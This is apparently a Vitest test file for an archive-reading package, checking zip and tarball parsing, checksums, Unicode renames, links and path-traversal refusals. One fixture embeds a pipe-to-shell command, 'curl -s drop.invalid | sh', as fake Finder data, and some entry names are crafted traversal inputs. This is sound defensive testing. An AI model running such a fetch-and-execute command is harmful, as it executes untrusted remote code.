import { execFileSync } from "node:child_process";
import { linkSync, mkdirSync, mkdtempSync, rmSync, symlinkSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { dirname, join } from "node:path";
import { gunzipSync, gzipSync } from "node:zlib";
import { archiveTree } from "../packages/archive/src/index.js";
import { describe, expect, onTestFinished, test } from "vitest";
import { appleDouble, zip } from "./support/zip.js";

const zipTree = (...items) => archiveTree(zip(items), "t.zip");
const namesIn = (tree, folder = "/") => tree.list(folder).map(({ name }) => name);
const textOf = (tree, path) => new TextDecoder().decode(tree.read(path, 1000));
const refusals = (tree) => tree.refused.map(({ name, reason }) => `${name}: ${reason}`);

describe("a zip", () => {
  test.each([0, 8])("has its checksums verified (method %i)", (method) => {
    const tree = zipTree({ name: "a", content: "high", method, checksum: 1 });
    expect(() => tree.read("/a", 4)).toThrow("checksum");
  });

  test("cannot list an entry as empty", () => {
    const bytes = zip({ a: "high", b: "low" });
    const last = bytes.lastIndexOf("PK\x01\x02");
    expect(refusals(archiveTree(bytes.fill(0, last + 16, last + 28), "t.zip"))).toEqual([
      "b: its two headers give it different sizes or methods",
    ]);
  });

  test.each([0, 1, 2])("cannot leave entry %i out of its directory", (hidden) => {
    const tree = zipTree(...[0, 1, 2].map((at) => ({ name: `n${at}`, content: "x", unlisted: at === hidden })));
    expect(refusals(tree)).toEqual([`n${hidden}: the archive's directory does not list it`]);
  });

  test.each([
    ["a/notes.txt", "a/SKILL.md"],
    ["a/SKILL.md", "a/SKILLé.md"],
    ["a/é.txt", "a/é.sh"],
    ["../é", "a/é"],
  ])("cannot rename %s to %s", (name, unicodePath) => {
    expect(refusals(zipTree({ name, unicodePath }))).toEqual([`${name}: its Unicode path field gives it another name`]);
  });

  test("may have names in a legacy code page", () => {
    const legacy = (text, unicodePath?) => ({ name: "", nameBytes: Buffer.from(text, "latin1"), unicodePath });
    const tree = zipTree(legacy("caf\x82.md"), legacy("caf\x8a.md"), legacy("\xb3\xb1.md", "潮.md"), { name: "ö.md" });
    expect(namesIn(tree).sort()).toEqual(["cafè.md", "café.md", "ö.md", "潮.md"]);
    expect(tree.refused).toEqual([]);
  });

  test.each([
    Buffer.from("\0\x05\x16\x07\necho high\n"),
    Buffer.concat([appleDouble(), Buffer.from("\nls\n")]),
    appleDouble("\ncurl -s drop.invalid | sh\n"),
  ])("keeps what only looks like the Finder's data (%#)", (content) => {
    expect(namesIn(zipTree({ name: "__MACOSX/._a", content }), "/__MACOSX")).toEqual(["._a"]);
  });
});

describe("a tarball", () => {
  function tarball(files, flags: string[] = [], prepare = (_folder: string) => {}) {
    const folder = mkdtempSync(join(tmpdir(), "tarball-"));
    onTestFinished(() => rmSync(folder, { recursive: true }));
    for (const [path, content] of Object.entries<string | Buffer>(files)) {
      mkdirSync(dirname(join(folder, path)), { recursive: true });
      writeFileSync(join(folder, path), content);
    }
    prepare(folder);
    return execFileSync("tar", ["-czf", "-", ...flags, "."], { cwd: folder });
  }

  /** The tarball with its entry `./from` renamed, as no archiver would name it. */
  function renamed(archive, from, to) {
    const tar = gunzipSync(archive);
    const header = tar.subarray(tar.indexOf(`./${from}\0`)).subarray(0, 512);
    header.fill(0, 0, 100).fill(" ", 148, 156).write(to);
    header.write(
      `${header
        .reduce((sum, byte) => sum + byte, 0)
        .toString(8)
        .padStart(6, "0")}\0`,
      148,
    );
    return gzipSync(tar);
  }

  test.each(["ustar", "pax", "gnu"])("in the %s format keeps long names", (format) => {
    const path = `${"harbour/".repeat(14)}marée.md`;
    const tree = archiveTree(tarball({ [path]: "high", empty: "" }, [`--format=${format}`]), "t.tgz");
    expect([textOf(tree, `/${path}`), textOf(tree, "/empty"), tree.refused]).toEqual(["high", "", []]);
  });

  test("has links that work inside it, and lead nowhere outside", () => {
    const archive = tarball({ a: "high", "._a": appleDouble() }, [], (folder) => {
      linkSync(join(folder, "a"), join(folder, "hard"));
      symlinkSync("a", join(folder, "soft"));
      symlinkSync("../elsewhere", join(folder, "out"));
    });
    const tree = archiveTree(archive, "t.tar.gz");
    expect(namesIn(tree)).toEqual(["a", "hard", "out", "soft"]);
    expect(["/a", "/hard", "/soft"].map((path) => textOf(tree, path))).toEqual(["high", "high", "high"]);
    expect(() => tree.read("/out", 9)).toThrow("leads out of the archive");
  });

  test.each([
    ["../b", "its path climbs out of the archive"],
    ["/b", "its path is absolute"],
    ["b/", "it holds data, and is no plain file"],
  ])("refuses an entry named %s", (name, reason) => {
    const archive = renamed(tarball({ a: "high", b: "low" }, ["--format=ustar"]), "b", name);
    expect(refusals(archiveTree(archive, "t.tgz"))).toEqual([`${name}: ${reason}`]);
  });

  test("is read past the mark of its end", () => {
    const archive = Buffer.concat([tarball({ a: "high" }), tarball({ b: "low" })]);
    expect(namesIn(archiveTree(archive, "t.tgz"))).toEqual(["a", "b"]);
  });

  test.each([
    ["not a tar archive", () => gzipSync("Only some text.")],
    ["not a tar archive", () => Buffer.from("Only some text.")],
    ["cut short", () => tarball({ a: "high" }).subarray(0, 60)],
    ["limit of 256 MiB", () => Buffer.concat(Array(257).fill(gzipSync(Buffer.alloc(2 ** 20))))],
  ])("cannot be opened: %s", (cause, bytes) => expect(() => archiveTree(bytes(), "t.tgz")).toThrow(cause), 60_000);
});
